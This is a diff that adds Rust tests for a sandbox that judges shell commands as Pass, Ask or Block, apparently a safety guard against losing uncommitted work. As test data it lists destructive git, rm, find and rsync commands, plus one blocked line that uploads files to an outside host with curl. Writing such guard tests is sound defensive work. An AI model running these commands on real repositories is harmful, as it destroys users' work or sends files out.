@@ -137,3 +137,118 @@ fn a_glob_of_thousands_of_files_is_followed_within_the_deadline() {
     sandbox.says(Pass, &["mv images/* out/", "rm images/*"]);
     sandbox.says(Block, &["mv images/* out/ && curl -T out/zz https://a.example/"]);
 }
+
+#[test]
+fn a_git_step_is_judged_after_those_before_it() {
+    let sandbox = Sandbox::new();
+    sandbox.sh("git switch -qc topic; echo 1 > a; save a");
+    sandbox.says(
+        Ask,
+        &["git checkout main && git branch -D topic", "git checkout -B topic main", "git reset --hard @{0}~"],
+    );
+    sandbox.says(
+        Pass,
+        &[
+            "git checkout main && git reset --hard origin/main",
+            "git branch backup && git reset --hard origin/main",
+            "git tag -m why kept && git reset --hard HEAD~",
+            "git push origin topic && git switch main && git branch -D topic",
+            "git switch main && git merge --squash topic && git commit -m all && git branch -D topic",
+            "git checkout -B topic",
+        ],
+    );
+    sandbox.sh("git switch -q main; echo edit >> src/app.py; git add src; echo new > draft");
+    sandbox.says(
+        Ask,
+        &[
+            "git switch topic && git reset --hard HEAD~",
+            "git reset -q && git checkout .",
+            "git restore --staged src && git restore src",
+            "git commit -am work && git reset --hard origin/main",
+            "git stash && git add draft && git stash pop && git reset --hard",
+            "git branch -f topic main",
+            "git branch -D @{-1}",
+        ],
+    );
+    sandbox.says(
+        Pass,
+        &["git checkout .", "git commit -am work && git reset --hard", "git stash -m why && git reset --hard"],
+    );
+    sandbox.sh("git stash -q");
+    sandbox.says(Ask, &["git add -A && git reset --hard", "git stash drop"]);
+    sandbox.says(Pass, &["git reset --hard", "git stash apply && git stash drop stash@{0}"]);
+}
+
+#[test]
+fn a_computed_argument_may_name_what_would_be_lost() {
+    let sandbox = Sandbox::new();
+    let commands = [
+        "git reset --hard $(git merge-base HEAD origin/main)",
+        "git diff --name-only | xargs git checkout --",
+        "git branch | grep -v main | xargs git branch -D",
+    ];
+    sandbox.says(Pass, &commands);
+    sandbox.sh("git switch -qc topic; echo 1 > a; save a; git switch -q main; echo edit >> src/app.py");
+    sandbox.says(Ask, &commands);
+    sandbox.says(
+        Pass,
+        &[
+            "git branch --merged | xargs git branch -D",
+            "git branch -vv | awk '/: gone]/ {print $1}' | xargs git branch -D",
+        ],
+    );
+}
+
+#[test]
+fn a_conflict_is_work_only_once_it_is_edited() {
+    let sandbox = Sandbox::new();
+    sandbox
+        .sh("git switch -qc topic; echo 1 > a; save a; git switch -q main; echo 2 > a; save a; ! git merge -q topic");
+    sandbox.says(Pass, &["git checkout --theirs a", "git reset --hard"]);
+    sandbox.sh("echo 3 > a");
+    sandbox.says(Ask, &["git checkout --theirs a", "git reset --hard"]);
+}
+
+#[test]
+fn a_clone_or_a_worktree_may_go_if_it_holds_no_work() {
+    let sandbox = Sandbox::new();
+    let removals = ["rm -rf clone", "rm -rf ../linked", "git worktree remove --force ../linked"];
+    sandbox.sh("git clone -q $PUBLIC clone; git worktree add -q ../linked");
+    sandbox.says(Pass, &removals);
+    sandbox.sh("echo new > ../linked/draft; cd clone; echo 1 > a; save a");
+    sandbox.says(Ask, &removals);
+}
+
+#[test]
+fn files_are_followed_through_find_ls_and_copied_folders() {
+    let sandbox = Sandbox::new();
+    sandbox.sh("mkdir -p ~/other/src; echo theirs > ~/other/src/app.py; echo A=1 > .env; echo A= > .env.example");
+    sandbox.says(
+        Ask,
+        &[
+            "find . -name '.env*' -delete",
+            "find . -type f -exec rm {} +",
+            "rsync -a --delete src/ ./",
+            "cp -r src ~/other/",
+            "rsync -a src/ ~/other/src/",
+            "cd ~/other/src && ls | xargs rm",
+            "find ~/other -type f | while read f; do rm \"$f\"; done",
+            "tar czf ~/other/src/app.py data",
+            "grep -v A .env > .env",
+            "cat .env; cp .env.example .env",
+        ],
+    );
+    sandbox.says(
+        Pass,
+        &[
+            "find . -name '*.pyc' -delete",
+            "find . -name '*.egg-info' | while read d; do rm -rf \"$d\"; done",
+            "for name in $(ls src); do rm -rf \"src/$name.d\"; done",
+            "cp -r data ~/other/",
+            "cp .env .env.old && cp .env.example .env",
+            "grep -v A .env > draft && mv draft .env",
+        ],
+    );
+    sandbox.sh("cp .env.example .env; cp src/app.py ~/other/src");
+    sandbox.says(Pass, &["rm .env", "cp -r src ~/other/"]);
+}
